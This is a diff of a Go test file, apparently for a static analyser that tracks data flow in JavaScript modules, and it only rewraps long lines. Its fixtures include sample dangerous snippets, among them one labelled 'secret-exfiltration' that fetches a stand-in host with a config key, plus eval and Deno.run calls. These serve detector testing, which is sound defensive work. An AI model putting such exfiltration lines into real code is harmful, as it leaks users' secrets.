@@ -41,7 +41,8 @@ var (
 		{"globalThis", "got[input.name]();", "opaque-access"},
 		{"{ key: context.config.key }", "fetch('https://other.example/' + got.key);", "secret-exfiltration"},
 	}
-	lookAlike = trial{value: "{ Command: class {}, eval() {}, Deno: {} }", use: "new got.Command(got.Deno.run); got.eval(input.text); got[input.name];"}
+	lookAlike = trial{value: "{ Command: class {}, eval() {}, Deno: {} }",
+		use: "new got.Command(got.Deno.run); got.eval(input.text); got[input.name];"}
 	// twoHosts is honest as long as the two calls of its helper are kept apart.
 	twoHosts = trial{value: "0", use: `const id = (x) => x, deep = (x) => id(x); await 0;
 		console.log(deep(context.config.key)); fetch("https://other.example/" + deep("page"));`}
@@ -52,7 +53,8 @@ func (tr trial) through(chain []string) string {
 	for i, carrier := range chain {
 		body += fmt.Sprintf("const v%d = %s;\n", i+1, strings.ReplaceAll(carrier, "X", fmt.Sprint("v", i)))
 	}
-	return fmt.Sprintf("export const createExecutor = (context) => async (_, input) => {\n%sconst got = v%d;\n%s\n};\n", body, len(chain), tr.use)
+	return fmt.Sprintf("export const createExecutor = (context) => async (_, input) => {\n%sconst got = v%d;\n%s\n};\n", body,
+		len(chain), tr.use)
 }
 
 func (tr trial) isCaught(findings []finding) bool {
@@ -175,8 +177,10 @@ func TestUnrelatedCodeChangesNothing(t *testing.T) {
 	forSeeds(t, 40, func(t *testing.T, random *rand.Rand) {
 		code := pick(random, append([]trial{lookAlike, twoHosts}, dangerous...)).through(drawChain(random, followed, mixed))
 		code += "import './a.js'; import './z.js';"
-		files := flowtest.Files{"mod.ts": code, "a.js": drawNeighbour(random), "z.js": drawNeighbour(random), "unloaded.js": drawNeighbour(random)}
-		if got, want := inMod(findingsOf(t, files)), findingsOf(t, flowtest.Files{"mod.ts": code, "a.js": "", "z.js": ""}); !slices.Equal(got, want) {
+		files := flowtest.Files{"mod.ts": code, "a.js": drawNeighbour(random), "z.js": drawNeighbour(random),
+			"unloaded.js": drawNeighbour(random)}
+		if got, want := inMod(findingsOf(t, files)),
+			findingsOf(t, flowtest.Files{"mod.ts": code, "a.js": "", "z.js": ""}); !slices.Equal(got, want) {
 			t.Errorf("got %v, want %v for\n%s", got, want, code)
 		}
 	})
@@ -219,7 +223,8 @@ func TestAFindingNeedsAPath(t *testing.T) {
 func TestOrderChangesNothing(t *testing.T) {
 	forSeeds(t, 25, func(t *testing.T, random *rand.Rand) {
 		code := pick(random, dangerous).through(drawChain(random, followed, mixed, []string{"keep(X)", "keep({ X }).X"}))
-		files := flowtest.Files{"mod.ts": "import { keep } from './tangle.js';" + code, "tangle.js": drawTangle(random), "a.js": drawNeighbour(random)}
+		files := flowtest.Files{"mod.ts": "import { keep } from './tangle.js';" + code, "tangle.js": drawTangle(random),
+			"a.js": drawNeighbour(random)}
 		want := findingsOf(t, files)
 		if got := scan(t, files, flow.Options{Shuffle: random}); !slices.Equal(got, want) {
 			t.Errorf("shuffled: got %v, want %v for\n%s", got, want, code)
